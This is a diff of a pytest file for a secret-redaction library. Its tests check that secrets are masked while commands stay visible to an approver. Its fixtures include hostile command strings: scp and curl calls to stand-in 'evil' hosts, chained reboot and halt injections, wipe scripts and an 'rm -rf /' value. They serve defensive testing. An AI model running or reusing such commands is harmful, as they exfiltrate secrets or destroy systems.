@@ -6,6 +6,7 @@ from decimal import Decimal
 
 import pytest
 
+from haltwire.kernel.memo import Memo
 from haltwire.kernel.redaction import Detector, Redactor, mask_secrets
 
 NAMES = ("email", "card", "phone", "iban", "ssn", "ip", "secret")
@@ -80,6 +81,7 @@ def test_an_approver_sees_the_action_without_its_secrets():
         "scp keys token=a1b2@evil.example:",
         "curl token=a1.evil.com",
         "curl https://ann:pw$CMD1&reboot@example.com",
+        "rsync -u backup1:shop2027 .",
         "xargs -I token: python3 wipe.py",
         "env -u Bearer bin/wipe-all1",
         "echo -----BEGIN PRIVATE KEY-----\nreboot\n/sbin/halt\n-----END PRIVATE KEY-----",
@@ -89,26 +91,77 @@ def test_no_part_of_a_command_can_pass_for_a_secret(command):
     assert mask_secrets({"command": command}) == {"command": command}
 
 
-def test_a_key_named_as_a_secret_hides_only_one_inert_token():
+@pytest.mark.parametrize("name", ["password", "DB_PASS", "client_secret", "X-Api-Key", "authToken"])
+@pytest.mark.parametrize(
+    "value", ["Tr0ub4dor&3", "correct horse battery", "*X7!k", "$ecret1", 4821]
+)
+def test_a_whole_value_under_a_secrets_name_is_never_stored(name, value):
+    def arguments(secret):
+        return {name: secret, "all": {name: [secret]}, "env": [{"name": name, "value": secret}]}
+
+    assert mask_secrets(arguments(value)) == arguments("[SECRET]")
+
+
+def test_an_approver_sees_what_only_points_to_a_secret_or_shares_its_name():
     shown = {
         "token": "USDC",
-        "secret": "rm -rf /",
-        "password": "a1;reboot",
+        "authorization": "granted by Ann",
+        "password": ["", "${DB_PASSWORD}", None, True],
         "private_key": "~/.ssh/id_rsa",
+        "pwd": "/srv/shop",
         "page_token": "a1b2c3d4",
         "token_id": "a1b2c3d4",
-        "api_key": Decimal("1.5"),
-    }
-    hidden = {
-        "X-Api-Key": "a1b2c3d4",
-        "accessToken": ["a1b2c3d4"],
-        "Authorization": "Bearer a1b2c3d4",
     }
 
-    assert mask_secrets([shown, hidden]) == [
+    assert mask_secrets([shown, {"Authorization": "Bearer a1b2c3d4"}]) == [
         shown,
-        {"X-Api-Key": "[SECRET]", "accessToken": ["[SECRET]"], "Authorization": "Bearer [SECRET]"},
+        {"Authorization": "Bearer [SECRET]"},
     ]
+
+
+def test_an_approver_sees_what_may_follow_a_secret_as_a_command():
+    assert mask_secrets("TOKEN=a1b2c3d4&reboot") == "TOKEN=[SECRET]&reboot"
+
+
+def test_a_key_tells_what_bare_digits_are():
+    counts = Counter()
+    digits = "415550132"
+    record = {
+        "homePhone": digits,
+        "ssn": digits,
+        "order": digits,
+        "mobile": "yes",
+        "fax": 415550132,
+    }
+
+    assert ALL.value(record, counts) == {**record, "homePhone": "[PHONE]", "ssn": "[SSN]"}
+    assert counts == {"phone": 1, "ssn": 1}
+    assert Redactor([Detector("email")]).value({**record, "password": "x1"})["password"] == "x1"
+
+
+@pytest.mark.parametrize(
+    ("end", "masked_end"), [("", ""), ("é a@example.com", "é [EMAIL]"), ("abab", "[AB][AB]")]
+)
+def test_a_long_text_that_comes_again_is_masked_and_counted_the_same(end, masked_end):
+    redactor = Redactor([Detector("email"), Detector("ab", r"\bab")])
+    lead, first, second = "words " * 200, Counter(), Counter()
+
+    assert redactor.text(lead + end, first) == lead + masked_end
+    assert redactor.text(lead + end, second) == lead + masked_end
+    assert first == second
+    assert redactor.text(f"{lead}b@example.com {end}") == f"{lead}[EMAIL] {masked_end}"
+
+
+def test_the_memo_stays_within_its_capacity():
+    memo, two_findings = Memo(capacity=4), [[(0, 1, "ip"), (2, 3, "ip")]]
+
+    memo.put(b"old", two_findings)
+    memo.put(b"clean", [])
+    memo.put(b"huge", two_findings * 2)
+    assert [memo.get(key) for key in (b"old", b"clean", b"huge")] == [two_findings, [], None]
+
+    memo.put(b"new", [])
+    assert [memo.get(key) for key in (b"old", b"new")] == [None, []]
 
 
 def test_a_model_is_not_shown_a_password_for_having_punctuation():
